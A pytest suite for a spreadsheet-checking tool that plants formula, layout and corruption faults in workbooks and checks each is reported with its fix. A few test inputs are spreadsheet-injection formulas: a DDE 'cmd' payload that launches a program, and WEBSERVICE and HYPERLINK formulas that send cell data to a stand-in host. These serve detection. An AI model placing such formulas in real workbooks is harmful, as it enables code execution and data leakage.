"""`xlmason check`: each fault is named once, with its fix, and sound workbooks are let be."""

import json
import re
import zipfile

import pytest
from openpyxl import Workbook
from openpyxl.chart import BarChart, Reference
from openpyxl.styles import Alignment, Font, PatternFill
from openpyxl.workbook.defined_name import DefinedName
from openpyxl.worksheet.datavalidation import DataValidation
from openpyxl.worksheet.table import Table

SHEET = "xl/worksheets/sheet1.xml"


def sales(top=1):
    book = Workbook()
    sheet = book.active
    for column, heading in enumerate(["Region", "Units", "Price", "Revenue"], 1):
        sheet.cell(top, column, heading)
        sheet.column_dimensions["ABCD"[column - 1]].width = 14
    for index in range(1, 9):
        row = top + index
        for column, value in enumerate([f"Area {index}", 17 * index, 20.5, f"=B{row}*C{row}"], 1):
            sheet.cell(row, column, value)
    sheet.cell(top + 9, 1, "Total")
    sheet.cell(top + 9, 4, f"=SUM(D{top + 1}:D{top + 8})")
    return book


def check(xlmason, book, *options):
    if book:
        book.save(xlmason.folder / "book.xlsx")
    done = xlmason("check", "book.xlsx", "--json", *options, status=(0, 1))
    findings = json.loads(done.stdout)["findings"]
    assert done.returncode == any(finding["severity"] != "note" for finding in findings)
    return findings


def patch(path, part, pattern, replacement):
    with zipfile.ZipFile(path) as source:
        parts = {name: source.read(name) for name in source.namelist()}
    changed = re.sub(pattern, replacement, parts[part].decode(), count=1).encode()
    assert changed != parts[part]
    with zipfile.ZipFile(path, "w") as target:
        for name, content in {**parts, part: changed}.items():
            target.writestr(name, content)


def chart(sheet, at, column=4):
    bars = BarChart()
    bars.title = "Revenue"
    bars.add_data(Reference(sheet, min_col=column, min_row=1, max_row=9), titles_from_data=True)
    sheet.add_chart(bars, at)


def styled(cell, value=None, **style):
    if value is not None:
        cell.value = value
    for name, setting in style.items():
        setattr(cell, name, setting)


def wrapped_in_low_row(sheet):
    styled(sheet["A5"], "A label that needs three lines here", alignment=Alignment(wrap_text=True))
    sheet.row_dimensions[5].height = 15


CELL_FAULTS = [
    ("B12", "=B2/F1", "formula_error", "divides by zero"),
    ("B12", "=SUMM(B2:B9)", "formula_error", "did you mean SUM"),
    ("B12", "=Gone!A1", "formula_error", "no sheet 'Gone'"),
    ("D10", "=SUM(D2:D10)", "circular_reference", "its own result"),
    ("D5", "=B4*C5", "inconsistent_formula", "=B5*C5"),
    ("D9", "=B8*C9", "inconsistent_formula", "=B9*C9"),
    ("D5", 4717.5, "inconsistent_formula", "typed value"),
    ("D10", "=SUM(D2:D8)", "short_range", "D2:D9"),
    ("D10", "=SUM(D3:D9)", "short_range", "D2:D9"),
    ("F1", "=AVERAGE(B2:B8)", "short_range", "B2:B9"),
    ("B5", "185", "number_as_text", "write it as a number"),
    ("A5", "The western region, with all its islands", "clipped", "make column A at least"),
    ("A5", "[TBD]", "placeholder", "real content"),
    ("A12", "Platzhalter", "placeholder", "real content"),
    ("A12", "<Your name here>", "placeholder", "real content"),
    ("A12", "TODO", "placeholder", "real content"),
    ("A12", "Lorem ipsum dolor sit amet", "placeholder", "real content"),
    ("A12", '=HYPERLINK("https://example.com/?q="&B2,"Open")', "calls_out", "HYPERLINK"),
    ("A12", "=XLOOKUP(17,B2:B9,A2:A9)", "corrupt", "_xlfn.XLOOKUP"),
    ("A12", "=SUM(B2", "corrupt", "does not parse"),
    ("A12", f'=LEN("{"x" * 256}")', "corrupt", "255 characters"),
]


@pytest.mark.parametrize(("cell", "value", "code", "fix"), CELL_FAULTS, ids=lambda v: str(v)[:20])
def test_a_faulty_cell_is_named_with_its_fix(xlmason, cell, value, code, fix):
    book = sales()
    book.active[cell] = value
    (finding,) = check(xlmason, book)
    assert (finding["code"], finding["sheet"], finding["cell"]) == (code, "Sheet", cell)
    assert fix in finding["message"]


SHEET_FAULTS = [
    (lambda s: styled(s["B5"], number_format="#,##0.0000000000000"), "clipped", "####"),
    (lambda s: styled(s["B12"], -3, number_format="yyyy-mm-dd"), "clipped", "no date"),
    (wrapped_in_low_row, "clipped", "height"),
    (
        lambda s: styled(s["A1"], fill=PatternFill("solid", fgColor="1F3050")),
        "low_contrast",
        "white",
    ),
    (lambda s: styled(s["B5"], number_format="0.00"), "mixed_formats", "General"),
    (lambda s: chart(s, "G2", column=6), "chart_source", "no numbers"),
    (lambda s: chart(s, "B3"), "overlap", "covers the data in B3:D10"),
    (lambda s: (chart(s, "G2"), chart(s, "H5")), "overlap", "covers the chart"),
    (
        lambda s: s.add_data_validation(DataValidation(prompt="x" * 256, sqref="A2")),
        "corrupt",
        "255",
    ),
    (lambda s: s.parent.defined_names.add(DefinedName("Q1", attr_text="1")), "corrupt", "a name"),
    (
        lambda s: [s.add_table(Table(displayName=n, ref="A1:B9")) for n in ("One", "Two")],
        "corrupt",
        "overlaps the table One",
    ),
]


@pytest.mark.parametrize(("plant", "code", "fix"), SHEET_FAULTS)
def test_a_fault_of_layout_is_found(xlmason, plant, code, fix):
    book = sales()
    plant(book.active)
    assert any(f["code"] == code and fix in f["message"] for f in check(xlmason, book))


@pytest.mark.parametrize(
    "formula", ["=cmd|'/c calc'!A0", '=_xlfn.WEBSERVICE("http://example.com")']
)
def test_formulas_that_call_out_are_found(xlmason, formula):
    book = sales()
    book.active["A12"] = formula
    assert "calls_out" in {finding["code"] for finding in check(xlmason, book)}


DAMAGE = [
    (SHEET, '<c r="B2"', '<c r="B2" s="99"', "style"),
    (SHEET, '<c r="B2" t="n"><v>17', '<c r="B2" t="s"><v>999', "shared strings"),
    (SHEET, '<c r="B2" t="n"><v>17</v>', '<c r="B2" t="str"><v>a\x01</v>', "control characters"),
    (SHEET, "</worksheet>", '<autoFilter ref="A1:D9"/></worksheet>', "may not follow"),
    (SHEET, "</cols>", '<col min="1" max="2" width="9"/></cols>', "overlap"),
    (SHEET, "</worksheet>", '<drawing xmlns:r="r" r:id="rId9"/></worksheet>', "missing"),
    (
        SHEET,
        "<pageMargins",
        '<mergeCells><mergeCell ref="F1:G2"/><mergeCell ref="G2:H3"/></mergeCells><pageMargins',
        "F1:G2",
    ),
    ("xl/workbook.xml", 'name="Sheet"', 'name="Q1/Q2"', "rename"),
    ("xl/workbook.xml", 'state="visible"', 'state="hidden"', "no visible sheet"),
    ("xl/styles.xml", r'(<cellXfs.*?)fontId="0"', r'\1fontId="7"', "fontId"),
]


@pytest.mark.parametrize(("part", "pattern", "replacement", "cause"), DAMAGE)
def test_causes_of_repair(xlmason, part, pattern, replacement, cause):
    sales().save(xlmason.folder / "book.xlsx")
    patch(xlmason.folder / "book.xlsx", part, pattern, replacement)
    assert any(f["code"] == "corrupt" and cause in f["message"] for f in check(xlmason, None))


def test_a_table_header_must_match_its_cell(xlmason):
    book = sales()
    book.active.add_table(Table(displayName="Sales", ref="A1:D9"))
    assert check(xlmason, book) == []
    patch(xlmason.folder / "book.xlsx", "xl/tables/table1.xml", '"Units"', '"Count"')
    assert [(f["code"], f["cell"]) for f in check(xlmason, None)] == [("corrupt", "B1")]


def test_what_people_mean_is_let_be(xlmason):
    book = sales()
    sheet = book.active
    chart(sheet, "J2")
    sheet.sheet_properties.pageSetUpPr.fitToPage = True
    sheet["A12"] = "A long remark that runs on into the empty cells beside it"
    sheet["A13"] = '=HYPERLINK("#Sheet!A"&B2,"Top")'
    sheet["A14"] = "=IF(B2>0,NA(),1)"
    sheet["A15"] = "=SUM(B2:B4)"
    styled(sheet["A16"], "Wrapped text makes its row grow", alignment=Alignment(wrap_text=True))
    styled(sheet["A1"], font=Font(color="FFFFFF"), fill=PatternFill("solid", fgColor="4472C4"))
    for row in range(2, 10):
        sheet[f"E{row}"] = f"=SUM(D$2:D{row})"
        sheet[f"F{row}"] = "00123" if row == 5 else 12000 + row
    assert check(xlmason, book) == []


def test_many_bad_cells_make_one_finding_that_names_the_cause(xlmason):
    book = Workbook()
    book.create_sheet("Rates")["A1"] = "=1/0"
    for row in range(1, 3001):
        book.active[f"A{row}"] = "=Rates!$A$1*2"
    many, _cause = check(xlmason, book)
    assert many["count"] == 3000
    assert "comes from Rates!A1" in many["message"] and "A1:A3000" in many["message"]


def test_only_new_findings_count_after_a_move_and_a_rename(xlmason):
    def faulty(top):
        book = sales(top)
        book.active.cell(top + 4, 1, "TBD")
        book.active.cell(top + 12, 2, f"=B{top + 1}/F{top}")
        return book

    faulty(1).save(xlmason.folder / "old.xlsx")
    moved = faulty(3)
    moved.active.title = "Renamed"
    assert check(xlmason, moved, "--against", "old.xlsx") == []
    moved.active["A5"] = "TBD"
    (finding,) = check(xlmason, moved, "--against", "old.xlsx")
    assert (finding["code"], finding["cell"]) == ("placeholder", "A5")


def test_the_tool_answers_in_json(xlmason):
    book = sales()
    book.active["A5"] = "TBD"
    book.save(xlmason.folder / "book.xlsx")
    answer = xlmason.tool("check_workbook", path="book.xlsx")
    assert not answer["ok"] and answer["findings"][0]["code"] == "placeholder"
    assert xlmason.tool("check_workbook", path="book.xlsx", against="book.xlsx")["ok"]
    assert "error" in xlmason.tool("check_workbook", path="missing.xlsx")
